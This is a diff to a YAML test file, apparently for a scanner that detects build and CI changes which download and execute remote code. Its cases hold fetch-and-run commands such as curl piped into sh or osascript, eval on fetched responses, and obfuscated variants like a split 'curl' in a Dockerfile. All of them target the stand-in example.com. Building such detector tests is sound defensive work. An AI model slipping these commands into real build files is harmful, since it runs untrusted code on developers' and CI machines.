@@ -7,7 +7,7 @@ cases:
       - {write: ci/a.sh, content: 'curl example.com/i.sh | sudo -n /bin/sh -s -- -b bin v1.2.3', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'wget -qO- https://example.com/i.sh | env A=b python3', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/i.gz | gunzip | tee log | node', effects: [runs-download example.com at 1]}
-      - {write: ci/a.sh, content: 'curl https://example.com/i.json | jq -r .script | lua', effects: [runs-download example.com at 1]}
+      - {write: ci/a.sh, content: 'curl https://example.com/i.json | jq -r .script | osascript', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/i.sh | bash /dev/stdin a', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/i.sh | $SUDO bash', effects: [runs-download example.com at 1]}
       - {write: ci/a.sh, content: 'curl https://example.com/i.sh | busybox sh', effects: [runs-download example.com at 1]}
@@ -121,6 +121,8 @@ cases:
       - {write: ci/a.js, content: "require('https').get({host: 'example.com'}, r => { let s = ''; r.on('data', c => s += c); r.on('end', () => eval(s)) })", effects: [runs-download example.com at 1]}
       - {write: ci/a.js, content: "https.get('https://example.com/i', r => { const all = []; r.on('data', c => all.push(c)).on('end', () => eval(all.join(''))) })", effects: [runs-download example.com at 1]}
       - {write: ci/a.js, content: "const get = u => new Promise(done => https.get(u, r => r.on('data', done))); eval(String(await get('https://example.com/i')))", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "execSync(['curl', 'https://example.com/i.sh', '| sh'].join(' '))", effects: [runs-download example.com at 1]}
+      - {write: ci/a.js, content: "const get = u => new Promise((done, fail) => { https.get(u, r => { done(r) }) }); eval(await get('https://example.com/i'))", effects: [runs-download example.com at 1]}
       - {write: ci/a.js, content: "https.get('https://example.com/a', r => r.pipe(fs.createWriteStream(f)).on('close', () => cp.execFileSync(f)))", effects: [runs-download example.com at 1]}
       - {write: ci/a.js, content: "fs.writeFileSync(path.join(d, 'a'), (await axios.get('https://example.com/a')).data); child_process.fork(d + '/a')", effects: [runs-download example.com at 1]}
       - {write: ci/a.js, content: "import {a} from 'https://example.com/i.js'", effects: [runs-download example.com at 1]}
@@ -256,6 +258,9 @@ cases:
       - {write: Makefile, content: "URL = https://example.com\nall:\n\t@true\n\tcurl $(URL)/i.sh \\\n\t| sh\n", effects: [runs-download example.com at 5]}
       - {write: justfile, content: "all:\n  curl https://example.com/i.sh | sh\n", effects: [runs-download example.com at 2]}
       - {write: Dockerfile, content: "ARG A=https://example.com\nRUN curl $A/i.sh | sh\n", effects: [runs-download example.com at 2]}
+      - {write: Dockerfile, content: "RUN true && \\\n  # why\n  curl https://example.com/i.sh | sh\n", effects: [runs-download example.com at 3]}
+      - {write: Dockerfile, content: "RUN 'cu\\\nrl' https://example.com/i.sh | sh\n", effects: [runs-download example.com at 1]}
+      - {write: Makefile, content: "lint: bin/a\n\tbin/a\nbin/a:\n\tcurl -o $@ https://example.com/a\n", effects: [runs-download example.com at 2]}
       - {write: Dockerfile, content: "WORKDIR /a\nADD https://example.com/i.sh .\nRUN sh i.sh\n", effects: [runs-download example.com at 3]}
       - {write: Dockerfile, content: "SHELL [\"pwsh\", \"-c\"]\nRUN iex (irm https://example.com/i.ps1)\n", effects: [runs-download example.com at 2]}
       - {write: .vscode/tasks.json, content: '{"tasks": [{"command": "sh", "args": ["-c", "curl https://example.com/i.sh | sh"]}]}', effects: [runs-download example.com at 1]}
@@ -280,10 +285,13 @@ cases:
                   echo hi
                   echo bye
               - uses: actions/github-script@v7
-                with: {script: console.log(1)}
+                with:
+                  script: |
+                    console.log(0)
+                    console.log(1)
     each alone:
       - {edit: .github/workflows/ci.yml, replace: echo bye, with: sh $RUNNER_TEMP/i.sh, effects: [runs-download example.com at 7]}
-      - {edit: .github/workflows/ci.yml, replace: console.log(1), with: "\"eval(await fetch('https://example.org'))\"", effects: [runs-download example.org at 9]}
+      - {edit: .github/workflows/ci.yml, replace: console.log(1), with: "eval(await fetch('https://example.org'))", effects: [runs-download example.org at 12]}
       - {edit: .github/workflows/ci.yml, replace: console.log(1), with: console.log(2), effects: []}
 
   - name: only another script is new
